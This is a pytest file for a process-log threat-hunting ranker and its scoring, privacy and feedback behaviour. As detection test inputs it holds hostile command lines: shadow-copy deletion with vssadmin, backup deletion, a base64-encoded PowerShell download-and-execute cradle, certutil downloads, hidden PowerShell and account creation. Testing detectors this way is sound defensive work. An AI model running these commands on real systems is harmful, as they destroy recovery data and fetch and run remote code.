import base64
import json
import re
import zipfile

import numpy as np
import polars as pl
import pytest

from crosshunt import TransferRanker, read_host_logs
from crosshunt.detectors.evidence import PARTS
from crosshunt.detectors.prior.features import features_of
from crosshunt.detectors.prior.model import BUILTIN, builtin_prior
from crosshunt.detectors.prior.wording import Wording
from crosshunt.explain.findings import explain

WIPE = ("cmd", "vssadmin", "delete shadows /all /quiet")
ODD = ("explorer", "mspaint", "C:\\Users\\ann\\holiday.png")


def per_process(target, source=None, labels=None, verdicts=None, **settings):
    return TransferRanker(**settings).fit(source, labels, target).evidence(target, verdicts)[target.row_of]


def test_the_builtin_prior_is_small_and_holds_no_text_but_its_own_field_names():
    assert BUILTIN.stat().st_size < 10e6
    with zipfile.ZipFile(BUILTIN) as archive:
        assert sorted(archive.namelist()) == ["arrays.safetensors", "manifest.json", "state.json"]
        assert len(archive.read("state.json")) < 2000


def test_the_hashes_are_those_that_stored_priors_were_trained_on():
    phrase = {
        "head": "\\windows\\system32\\net.exe",
        "text": " user /add",
        "origin": "cmd.exe",
        "integrity": "high",
    }
    assert sorted(features_of(pl.DataFrame([phrase])).matrix.indices) == [
        79972,
        111205,
        316564,
        413004,
        553461,
        622228,
        811087,
        882475,
        894604,
        896241,
        1037101,
    ]


def test_an_attacks_words_outrank_what_is_merely_rare_and_are_shown(read_starts):
    target = read_starts(ODD, WIPE)
    evidence = TransferRanker().fit(None, None, target).evidence(target)
    np.testing.assert_allclose(evidence.select(*PARTS).to_numpy().sum(axis=1), evidence["score"], atol=1e-4)
    findings = explain(target, evidence, PARTS)
    first = findings.items[0]
    assert first.sentence.startswith("vssadmin.exe")
    assert {"delete", "shadows", "vssadmin"} & set(" ".join(first.words).split())
    assert first.words[0] in findings.to_frame()["evidence"][0]
    assert (per_process(target, prior="none")["prior"] == 0).all()


def test_an_encoded_script_is_read(read_starts):
    scripts = ["Get-Date | Out-Host", "IEX (New-Object Net.WebClient).DownloadString('http://10.1.1.1/a')"]
    encoded = [base64.b64encode(script.encode("utf-16-le")).decode() for script in scripts]
    prior = per_process(read_starts(*[("cmd", "powershell", f"-enc {text}") for text in encoded]))["prior"]
    assert prior[-1] > prior[-2] + 0.3


def test_a_look_alike_that_the_target_runs_all_day_sinks(read_starts):
    agent = [
        ("agent", "powershell", f"-nop -exec bypass -w hidden -file check{name}.ps1")
        for name in "abcdefghijkl"
    ]
    once, often = (per_process(read_starts(*agent[-count:])) for count in (1, 12))
    assert often["prior"][-1] < once["prior"][-1] - 0.7


def test_the_order_of_the_log_does_not_matter(read_starts):
    forward, backward = (per_process(read_starts(*starts))["score"] for starts in ((ODD, WIPE), (WIPE, ODD)))
    assert forward[-2:].to_list() == backward[-2:].reverse().to_list()


def test_linux_logs_are_ranked_as_without_the_prior(shared):
    target = read_host_logs(shared / "hostlogs/auditd")
    assert per_process(target).equals(per_process(target, prior="none"))


def test_yesterdays_logs_lower_what_they_had_too(read_starts):
    backup = ("cmd", "wbadmin", "delete backup -keepVersions:3 -quiet")
    target, yesterday = read_starts(backup, WIPE), read_starts(*[backup] * 5, name="yesterday.csv")
    novelty = per_process(target, yesterday)["novelty"]
    assert novelty[-2] < -0.7 < novelty[-1]


def test_a_sources_attack_lifts_a_command_that_the_prior_does_not_know(read_starts):
    source = read_starts(("explorer", "quux", "--frobnicate zork"), name="source.csv")
    labels = source.count_among(source.processes["process_id"][-1:])
    likeness = per_process(read_starts(ODD, ("explorer", "quux", "--frobnicate grue")), source, labels)[
        "likeness"
    ]
    assert likeness[-1] > likeness[-2] + 0.5


@pytest.mark.parametrize("attack", [True, False])
def test_a_verdict_moves_a_similar_command_of_another_parent_and_no_other(read_starts, attack):
    one, other = (
        (parent, "certutil", f"-urlcache -split -f http://10.0.0.9/{name}.txt")
        for parent, name in (("cmd", "one"), ("wscript", "two"))
    )
    target = read_starts(WIPE, other, one)
    change = per_process(target, verdicts={target.behaviour_ids[int(target.row_of[-1])]: attack})["feedback"]
    assert (change[-2] if attack else -change[-2]) > 0.7
    assert attack or abs(change[-3]) < 0.1


def test_a_saved_model_holds_no_text_of_a_target_and_only_masked_attacks_of_a_source(read_starts, tmp_path):
    target = read_starts(("cmd", "mysql", "-u root -pTargetSecret"))
    source = read_starts(
        ("cmd", "benigntool", "plainword"), ("cmd", "mysql", "-u root -pSourceSecret"), name="s.csv"
    )
    labels = source.count_among(source.processes["process_id"][-1:])
    for settings, sides in [({}, (None, None)), ({}, (source, labels)), ({"protocol": "p2"}, (source, None))]:
        ranker = TransferRanker(**settings).fit(*sides, target)
        ranker.save(tmp_path / "model.zip")
        with zipfile.ZipFile(tmp_path / "model.zip") as archive:
            assert not [name for name in archive.namelist() if name.endswith(".parquet")]
            content = b"".join(map(archive.read, archive.namelist()))
            named = "mysql" in json.dumps(json.loads(archive.read("state.json")))
        assert not re.search(rb"(?i)(target|source)secret|benigntool|plainword|svchost|notes", content)
        assert named == (sides[1] is not None)
        assert (
            TransferRanker.load(tmp_path / "model.zip").score(target).tolist()
            == ranker.score(target).tolist()
        )


def test_the_prior_covers_a_bare_name_on_windows_but_not_on_linux(tmp_path):
    programs = [("pc", "C:\\Windows\\explorer.exe"), ("pc", "System"), ("box", "/bin/ls"), ("box", "kworker")]
    rows = [
        {"time": "2024-01-01T00:00:00Z", "host": host, "process_id": f"p-{at}", "program": program}
        for at, (host, program) in enumerate(programs)
    ]
    pl.DataFrame(rows).with_columns(command_line="program").write_csv(tmp_path / "starts.csv")
    assert (per_process(read_host_logs(tmp_path / "starts.csv"))["prior"] != 0).to_list() == [
        True,
        True,
        False,
        False,
    ]


def test_a_few_routine_processes_do_not_rise_by_adapting(read_starts):
    wording, prior = Wording.of(read_starts()), builtin_prior()
    before = prior.log_odds(wording.features.matrix)[wording.features.row_of]
    assert (prior.opinion(read_starts()).signals["prior"] < before + 0.5).all()
